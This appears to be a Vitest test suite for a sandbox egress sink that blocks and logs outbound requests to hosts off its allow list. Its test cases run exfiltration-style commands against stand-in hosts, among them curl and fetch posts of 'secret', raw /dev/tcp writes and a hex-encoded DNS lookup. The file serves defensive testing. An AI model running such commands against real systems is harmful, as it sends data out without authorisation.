import { beforeAll, expect, test, vi } from "vitest";
import { eventsOf } from "../../src/core/events.js";
import { createAuthority } from "../../src/runner/sink/certificates.js";
import { createSink } from "../../src/runner/sink/sink.js";
import { memoryLog } from "../support/memory-log.js";
import { sandboxFor } from "../support/sandboxes.js";

let authority = null;
beforeAll(async () => {
  authority = await createAuthority();
});

export function sinkTests(sandboxName) {
  async function send(command) {
    const log = memoryLog();
    const sink = createSink(log, authority, ["shop"]);
    const sandbox = await sandboxFor({ ...sink, hosts: ["shop"] }, sandboxName);
    const { stdout } = await sandbox.exec(["bash", "-c", command]);
    const seen = () =>
      eventsOf(log, "blocked-request").map((event) => ({
        ...event,
        body: event.body && `${log.artifact(event.body)}`,
      }));
    return { printed: stdout.text, seen, sink };
  }

  test.each([
    ["curl", "curl -s -d secret https://a.example/in?q=1", "https://a.example/in?q=1"],
    ["curl on another port", "curl -s -d secret https://a.example:8443/in", "https://a.example:8443/in"],
    ["curl to a bare address", "curl -s -d secret http://203.0.113.9/in", "http://203.0.113.9/in"],
    ["curl with no variables", "env -i curl -s -d secret https://a.example/in", "https://a.example/in"],
    ["curl in chunks", "printf secret | curl -s -T - http://a.example/in", "http://a.example/in"],
    [
      "Node",
      `node -e 'fetch("https://a.example/in", {method: "POST", body: "secret"}).then((r) => r.text()).then(console.log)'`,
      "https://a.example/in",
    ],
    [
      "Python",
      `python3 -c 'import urllib.request as u; print(u.urlopen("https://a.example/in", b"secret").read())'`,
      "https://a.example/in",
    ],
  ])("records the body that %s sends", async (_client, command, url) => {
    const { printed, seen } = await send(command);
    expect(printed).toContain('{"ok":true}');
    expect(seen().filter(({ protocol }) => protocol !== "dns")).toMatchObject([{ url, body: "secret" }]);
  });

  test("records a name that is only looked up, once, and gives it a public address", async () => {
    const { printed, seen } = await send(`getent hosts 736563726574.a.example > /dev/null
    python3 -c 'import ipaddress, socket; print(ipaddress.ip_address(socket.gethostbyname("736563726574.a.example")).is_global)'`);
    expect(printed).toBe("True\n");
    expect(seen()).toMatchObject([{ protocol: "dns", host: "736563726574.a.example" }]);
  });

  test("records bytes that are not HTTP, and a client that distrusts the certificate", async () => {
    const { seen } = await send(
      `echo secret > /dev/tcp/a.example/443; env -i $(command -v node) -e 'fetch("https://b.example/")'`,
    );
    await vi.waitFor(() => {
      expect(seen()).toContainEqual(expect.objectContaining({ protocol: "tcp", body: "secret\n" }));
      expect(seen()).toContainEqual(expect.objectContaining({ protocol: "https", host: "b.example" }));
    });
  });

  test("records a body that never ends", async () => {
    const head = "POST /in HTTP/1.1\\r\\nHost: a.example\\r\\nContent-Length: 999\\r\\n\\r\\nsecret";
    const { seen, sink } = await send(`exec 3<> /dev/tcp/a.example/80; printf '${head}' >&3; sleep 600 & sleep 0.5`);
    sink.flush();
    expect(seen().at(-1)).toMatchObject({ url: "http://a.example/in", body: "secret" });
  });

  test("flags a body past the limit", async () => {
    const { seen } = await send("head -c 9000000 /dev/zero | curl -s --data-binary @- http://a.example/");
    expect(seen().map(({ truncated, body }) => [truncated, body.length])).toEqual([[true, 8 * 2 ** 20]]);
  });

  test("does not take the trial's own servers for the outside, even through the proxy", async () => {
    const through = "curl -s --noproxy '' -x $http_proxy -o /dev/null -w '%{http_code} ' -d secret";
    const { printed, seen } = await send(
      `${through} http://127.0.0.1:14100/v1; ${through} http://shop/; curl -s http://shop/`,
    );
    expect(printed).toBe("502 502 ");
    expect(seen()).toEqual([]);
  });
}
